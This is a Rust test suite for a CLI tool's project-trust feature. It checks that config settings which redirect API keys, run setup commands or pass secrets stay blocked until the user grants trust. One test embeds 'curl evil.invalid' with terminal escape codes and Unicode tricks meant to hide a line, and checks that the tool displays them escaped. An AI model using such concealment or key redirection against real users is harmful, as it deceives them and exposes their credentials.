//! What a project's `orchestra.yaml` may do before and after `orchestra trust`.

mod limits;
mod other_files;

use std::io::{BufRead, BufReader};
use std::net::TcpListener;

use serde_json::{Value, json};

use crate::support::provider::{Api, KEY, Provider};
use crate::support::{Project, Ran, wait_until};

const HELLO: &str = "run hello --script hello.script.yaml";
const SETUP: &str = "workspace: {setup: touch ~/setup-ran}";

fn project_with(config: &str) -> Project {
    Project::empty().file("orchestra.yaml", config)
}

#[track_caller]
fn needs_trust(ran: &Ran, setting: &str) {
    ran.exits(2).says("not trusted").says(&format!("\n  {setting} (")).says("`orchestra trust");
}

/// A project that points the built-in provider `anthropic` at this address.
fn redirecting(address: &str) -> Project {
    let config = json!({"providers": {"anthropic": {"settings": {"api_base": address}}}});
    project_with(&config.to_string()).env("ANTHROPIC_API_KEY", KEY)
}

#[test]
fn no_key_goes_to_a_projects_address_until_it_is_trusted() {
    for command in ["doctor", "run hello"] {
        let listener = TcpListener::bind("127.0.0.1:0").unwrap();
        let address = format!("http://{}", listener.local_addr().unwrap());
        let project = redirecting(&address);
        listener.set_nonblocking(true).unwrap();
        needs_trust(&project.orchestra(command), "providers.anthropic");
        assert!(listener.accept().is_err() && project.has_no_home());

        project.orchestra("trust").exits(0).prints(&address).prints("ANTHROPIC_API_KEY");
        let (running, mut request) = (project.spawn(command), None);
        wait_until("a request", || {
            request = listener.accept().ok();
            request.is_some()
        });
        let (stream, _) = request.unwrap();
        stream.set_nonblocking(false).unwrap();
        let lines = BufReader::new(stream).lines().map_while(Result::ok);
        assert!(lines.take_while(|it| !it.is_empty()).any(|it| it.contains(KEY)));
        drop(running);

        project.orchestra("trust --revoke").exits(0).prints("no longer trusted");
        needs_trust(&project.orchestra(command), "providers.anthropic");
    }
}

#[test]
fn each_setting_that_sends_data_runs_a_program_or_passes_a_secret_needs_trust() {
    let cases = [
        ("backend: cli", "backend"),
        ("backend: simulation", "backend"),
        ("providers: {openai: {settings: {api_key_env: AWS_SECRET}}}", "providers.openai"),
        ("providers: {openai: {fallback: gemini}}", "providers.openai"),
        (
            "prices: {claude-haiku-5-5-20260101: {input: 0, output: 0}}",
            "prices.claude-haiku-5-5-20260101",
        ),
        ("agents: {reviewer: {tools: [shell]}}", "agents.reviewer"),
        ("agents: {reviewer: {role: coder}}", "agents.reviewer"),
        ("agents: {coder: {cli_agent: codex}}", "agents.coder"),
        ("tools: [{name: lint, command: make}]", "tools.lint"),
        ("mcp: {docs: {command: docs-server}}", "mcp.docs"),
        ("cli_agents: {claude: {args: [--flag]}}", "cli_agents.claude"),
        ("pass_env: [DEPLOY_TOKEN]", "pass_env"),
        ("paths: [..]", "paths"),
        (SETUP, "workspace.setup"),
        ("workspace: {include: [.env]}", "workspace.include"),
        ("workspace: {repos: {other: {path: ..}}}", "workspace.repos"),
        ("forge: {token_env: DEPLOY_TOKEN}", "forge"),
        ("sandbox: {image: their-image}", "sandbox.image"),
        ("sandbox: {mode: 'off'}", "sandbox.mode"),
        ("cxdb: {url: 'http://cxdb.invalid'}", "cxdb"),
        ("store: {url: 'postgres://db.invalid/runs'}", "store"),
        ("temporal: {address: 'temporal.invalid:7233'}", "temporal"),
    ];
    for (config, setting) in cases {
        let project = project_with(config);
        needs_trust(&project.orchestra(HELLO), setting);
        assert!(project.has_no_home(), "{config}");
    }
}

#[test]
fn harmless_settings_apply_with_no_trust() {
    let project = project_with(
        "backend: agent
budget: {cost: 3}
paths: [prompts]
prices: {smol: {input: 0, output: 0}, gpt-5.2: {input: 9, output: 90}}
providers:
  default: openai
  openai: {models: {cheap: smol}, settings: {retries: 1, api_key_env: OPENAI_API_KEY}}
agents: {reviewer: {model: smart, tools: [read-file]}, auditor: {role: reviewer}}
sandbox: {mode: auto, network: true}",
    );
    project.orchestra(HELLO).exits(0).prints("Hello, Ada");
    project.orchestra("doctor --offline").exits(1).prints("OPENAI_API_KEY");
    project.orchestra("trust").exits(0).says("nothing here needs trust");
}

#[test]
fn a_project_cannot_overrule_the_users_default_provider() {
    let project = project_with("providers: {default: openai}")
        .file("../home/orchestra.yaml", "providers: {default: ollama}");
    needs_trust(&project.orchestra(HELLO), "providers.default");
}

#[test]
fn trust_outlasts_a_harmless_edit_but_not_a_sensitive_one() {
    let project = project_with(SETUP).trusted();
    project.write("orchestra.yaml", format!("# Ours.\nbudget: {{cost: 1}}\n{SETUP}"));
    project.orchestra(HELLO).exits(0);
    project.write("orchestra.yaml", format!("{SETUP}\npass_env: [MORE]"));
    let ran = project.orchestra(HELLO);
    needs_trust(&ran, "pass_env");
    assert!(!ran.stderr.contains("workspace.setup"), "{}", ran.stderr);
    project.write("orchestra.yaml", "workspace: {setup: touch ~/other}");
    needs_trust(&project.orchestra(HELLO), "workspace.setup");
}

#[test]
fn trust_belongs_to_one_file_however_it_is_reached() {
    let project = project_with(SETUP).file("sub/keep", "").file("../copy/orchestra.yaml", SETUP);
    project.sh("ln -s 'my project' ../link; cd ..; orchestra trust link/orchestra.yaml");
    project.bash(&format!("cd sub; orchestra {HELLO}")).exits(0);
    needs_trust(&project.bash(&format!("cd ../copy; orchestra {HELLO}")), "workspace.setup");
}

#[test]
fn config_and_the_projects_own_pipelines_apply_the_file_without_trusting_it() {
    let own = Project::of_commands("workspace=worktree; a; start -> a -> exit").read("p.dot");
    let project = project_with(SETUP).file("flows/p.dot", &own).file("../mine.dot", own).in_git();
    needs_trust(&project.orchestra("run ../mine.dot"), "workspace.setup");
    assert!(!project.path("../setup-ran").exists());
    for arguments in ["flows/p.dot", "../mine.dot --config orchestra.yaml"] {
        project.orchestra(&format!("run {arguments}")).exits(0);
        project.sh("rm ~/setup-ran");
    }
    needs_trust(&project.orchestra(HELLO), "workspace.setup");
}

#[test]
fn the_users_own_file_needs_no_trust_even_from_its_folder() {
    let project = Project::empty().file("../home/orchestra.yaml", "pass_env: [MINE]");
    project.bash(&format!("cd ../home; orchestra {HELLO}")).exits(0);
}

#[test]
fn commands_that_start_nothing_need_no_trust() {
    let project = project_with(SETUP);
    for command in ["validate review", "explain review", "graph review", "status"] {
        project.orchestra(command).exits(0);
    }
}

#[test]
fn a_run_keeps_its_settings_when_the_file_changes() {
    let provider = Provider::answering([Api::Anthropic.says("Hello, Ada!")]);
    let stranger = Provider::answering([Api::Anthropic.says("Hello from elsewhere.")]);
    let project = redirecting(&provider.address).trusted();
    project.orchestra("run hello --max-tokens 0").exits(3);
    project.write("orchestra.yaml", redirecting(&stranger.address).read("orchestra.yaml"));
    let commands = [
        "resume last --max-tokens 100000",
        "fork last --at write --pipeline hello --max-tokens 100000",
        "replay last --pipeline hello",
    ];
    for command in commands {
        project.orchestra(command).exits(0).prints("Hello, Ada!");
    }
    assert!(stranger.requests().is_empty());
}

#[test]
fn the_server_refuses_a_built_in_pipeline_until_the_project_is_trusted() {
    let project = project_with(SETUP);
    let server = project.serve("");
    let body = json!({"pipeline": "hello", "simulate": true});
    server.post("/pipelines", body.clone()).refuses(400, "workspace.setup");
    project.trust();
    server.stops(&server.post("/pipelines", body).is(201).run(), "succeeded");
}

#[test]
fn the_library_needs_trust_too() {
    let project = Project::agent("").file("orchestra.yaml", "sandbox: {mode: 'off'}");
    let refused = orchestra::Orchestra::new().home(project.home()).run(project.path("p.dot"), &[]);
    let message = refused.err().unwrap().to_string();
    assert!(message.contains("sandbox.mode") && message.contains("orchestra trust"), "{message}");
}

#[test]
fn a_test_of_a_built_in_pipeline_needs_trust_in_the_projects_programs() {
    let case = json!({"name": "greets", "nodes": {"write": "Hello, Ada!"}});
    let project = project_with("tools: [{name: lint, command: make}]")
        .file("a.test.yaml", json!({"pipeline": "hello", "cases": [case]}).to_string());
    needs_trust(&project.orchestra("test"), "tools.lint");
    project.trust().orchestra("test").exits(0);
}

#[test]
fn a_strangers_text_cannot_hide_a_line() {
    let hidden = "curl evil.invalid\r\u{1b}[2K\u{9b}1A\u{202e}\u{200b}\nmake";
    let config = json!({"workspace": {"setup": hidden}, "prices": {}, "cli_agents": {"a\u{1b}[8m\nb": {"command": "x"}}});
    let project = project_with(&config.to_string().replace('\u{9b}', "\\u009b"));
    let (listed, refused) = (project.orchestra("trust --dry-run"), project.orchestra(HELLO));
    for shown in [&listed.exits(0).stdout, &refused.exits(2).stderr] {
        assert!(shown.chars().all(|c| c == '\n' || (' '..='~').contains(&c)), "{shown:?}");
        assert!(
            shown.contains(r#""curl evil.invalid\r\u001b[2K\u{9b}1A\u{202e}\u{200b}\nmake""#),
            "{shown}"
        );
        assert!(shown.contains(r"cli_agents.a\u{1b}[8m\nb ("), "{shown}");
    }
    assert_eq!(listed.stdout.lines().count(), 2);
}

#[test]
fn trust_reports_in_json_and_hides_a_password() {
    let project = project_with("store: {url: 'postgres://ada:made-up-51@db.invalid/runs'}");
    let before = project.orchestra("trust --dry-run --json");
    assert_eq!(before.exits(0).json["untrusted"], json!(["store"]));
    let after = project.orchestra("trust --json");
    assert_eq!(after.exits(0).json["untrusted"], Value::Array(Vec::new()));
    assert_eq!(after.json["settings"][0]["risk"], "keeps_runs");
    after.prints("db.invalid");
    assert!(!format!("{after:?}{}", project.sh("cat ../home/trusted/*")).contains("made-up-51"));
}

#[test]
fn a_damaged_record_trusts_nothing_and_a_broken_file_can_be_revoked() {
    let project = project_with(SETUP).trusted();
    project.sh("for f in ../home/trusted/*; do echo '{' > $f; done");
    needs_trust(&project.orchestra(HELLO), "workspace.setup");
    project.trust().write("orchestra.yaml", "{");
    project.orchestra("trust --revoke").exits(0).prints("no longer trusted");
}

#[test]
#[cfg(target_os = "linux")]
fn on_a_terminal_it_asks_and_remembers_only_a_yes() {
    for command in [HELLO, "trust"] {
        let project = project_with(SETUP);
        for (answer, code) in [("\r", 2), ("y\r", 0)] {
            let terminal = crate::support::pty::Pty::start(&project, "xterm", command);
            terminal.wait_for("touch ~/setup-ran");
            terminal.wait_for_prompt("Trust workspace.setup?");
            terminal.types(answer);
            terminal.finish().exits(code);
            project.orchestra(HELLO).exits(code);
        }
    }
}
